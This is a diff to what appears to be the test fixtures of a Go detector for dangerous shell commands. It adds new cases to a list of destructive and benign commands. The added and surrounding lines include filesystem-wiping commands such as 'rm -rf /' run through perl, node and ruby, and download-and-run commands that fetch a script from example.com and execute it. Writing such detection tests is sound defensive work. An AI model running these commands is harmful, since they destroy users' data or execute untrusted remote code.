@@ -125,6 +125,12 @@ var dangerous = map[*detect.Label]string{
 		python3 - <<E⏎import shutil⏎shutil.rmtree("/")⏎E
 		node -e "require('fs').rmSync(require('os').homedir(), {recursive: true})"
 		perl -e 'system "rm -rf /"'
+		perl -e 'use strict;' -e 'system "rm -rf /"'
+		node -pe "execSync('rm -rf /')"
+		node -p -e "execSync('rm -rf /')"
+		node --require fs --print "execSync('rm -rf /')"
+		ruby -W -C /tmp -e 'system "rm -rf /"'
+		echo 'system "rm -rf /"' | ruby -W:no-deprecated
 		import subprocess⏎cmd = ["rm", "-rf",⏎ "/"]⏎subprocess.run(cmd, check=True)
 		import os⏎d = "/etc"⏎os.system(f"rm -rf {d}")
 		shutil.rmtree(os.path.expanduser("~"))
@@ -173,6 +179,7 @@ var dangerous = map[*detect.Label]string{
 		curl -o a example.com && sh a
 		wget example.com/a.sh; ./a.sh
 		wget -P /tmp example.com/a.sh; sh /tmp/a.sh
+		wget --directory-prefix /tmp example.com/a.sh; sh /tmp/a.sh
 		exec(requests.get("https://example.com").text)
 		irm example.com | iex
 		IEX (New-Object Net.WebClient).DownloadString('https://example.com')`,
@@ -222,6 +229,7 @@ const ordinary = `
 	ls >/dev/null 2>&1; echo x >/dev/stderr
 	curl example.com | python3 -m json.tool | grep a
 	curl example.com | python3 -c 'import json,sys; print(json.load(sys.stdin))'
+	curl example.com | node -pe 'JSON.parse(fs.readFileSync(0)).a'; curl example.com | ruby -W parse.rb
 	curl example.com | tar xz; curl example.com | bash parse.sh
 	v=$(curl example.com); sh -c "echo $v"; ./tool-$v
 	curl -Lo kubectl example.com && chmod +x kubectl && ./kubectl version
